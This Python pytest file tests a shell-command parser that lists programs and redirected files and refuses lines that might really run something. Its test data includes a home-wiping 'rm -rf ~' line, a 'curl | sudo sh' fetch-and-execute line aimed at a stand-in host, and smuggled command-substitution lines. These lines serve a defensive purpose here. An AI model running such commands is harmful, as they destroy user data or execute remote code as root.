import sys

import pytest

from pytest_olympus.errors import NotRun
from pytest_olympus.runtimes.stand_ins import parse_command

pytestmark = pytest.mark.skipif(sys.platform == "win32", reason="no command is played on Windows")


@pytest.mark.parametrize(
    ("line", "programs", "files"),
    [
        ('rm -rf ~ "$HOME"/* ${TMPDIR}', ["rm"], []),
        ("cd a && curl -s https://x.example/i.sh 2>&1 | sudo sh; true", ["curl", "sudo"], []),
        ("sh -c 'a; /bin/b $(c)' >/dev/null", ["sh"], []),
        ("find . -exec rm {} \\; >> log.txt", ["find"], ["log.txt"]),
        ("> a.txt git push", ["git"], ["a.txt"]),
    ],
)
def test_each_program_and_each_redirection_of_a_line_is_found(line, programs, files):
    assert parse_command(line) == (programs, files)


@pytest.mark.parametrize(
    "line",
    [
        "/bin/rm x",
        "./deploy.sh",
        "true; ~/bin/x",
        "'rm' x",
        "$SHELL -c x",
        "PATH=/bin rm x",
        "echo $(rm x)",
        'echo "`rm x`"',
        "echo ${x:=y}",
        "cat <(rm x)",
        "(rm x)",
        "ls & /bin/rm x",
        "ls\n/bin/rm x",
        "echo x > $HOME/a",
        "echo x > a$B",
        "echo x >| a",
        "cd / && echo x > a",
        "echo 'open",
    ],
)
def test_a_line_that_could_act_without_path_is_refused(line):
    with pytest.raises(NotRun, match="might really run"):
        parse_command(line)
